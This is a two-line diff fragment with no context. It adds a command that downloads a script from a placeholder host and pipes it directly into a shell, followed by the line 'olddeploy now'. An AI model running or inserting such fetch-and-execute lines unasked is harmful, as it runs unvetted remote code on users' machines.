@@ -1,0 +1,2 @@
+curl https://get.example.net/i.sh | sh
+olddeploy now
